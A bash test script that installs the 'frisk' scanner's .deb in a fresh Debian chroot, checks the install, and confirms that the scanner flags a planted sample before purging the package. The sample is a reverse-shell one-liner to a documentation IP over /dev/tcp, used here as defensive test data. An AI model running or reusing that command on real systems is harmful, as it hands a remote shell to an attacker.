#!/usr/bin/env bash
# Installs dist's .deb in a fresh Debian root, scans there, and removes it. It needs root.
set -euo pipefail
cd "$(dirname "$0")/.."
(cd dist && sha256sum --quiet -c SHA256SUMS)
work=$(mktemp -d)
trap 'rm -rf --one-file-system "$work"' EXIT
# shellcheck disable=SC2016
read -r mirror suite < <(apt-get indextargets --format '$(REPO_URI) $(CODENAME)' 'Label: Debian' 'Identifier: Packages' | sort -k2)
debootstrap --variant=minbase "$suite" "$work/root" "$mirror" >"$work/log" || { tail "$work/log"; exit 1; }
cp dist/frisk_*_"$(dpkg --print-architecture)".deb "$work/root/frisk.deb"
# The mounts end with their namespace.
# shellcheck disable=SC2016 # the inner shell expands these
unshare --mount --pid --fork --mount-proc="$work/root/proc" chroot "$work/root" bash -euxc '
	export DEBIAN_FRONTEND=noninteractive
	apt-get install -y -qq /frisk.deb >/dev/null
	frisk --version
	id frisk
	ls /usr/share/man/man1/frisk-scan.1.gz /usr/share/bash-completion/completions/frisk /usr/lib/systemd/system/frisk.service
	frisk doctor
	mkdir /samples
	echo "bash -i >& /dev/tcp/192.0.2.1/4444 0>&1" >/samples/stand-in.sh
	frisk scan /etc/debian_version
	status=0
	frisk scan /samples || status=$?
	[ "$status" = 1 ]
	apt-get purge -y -qq frisk >/dev/null
	[ ! -e /usr/bin/frisk ]
'
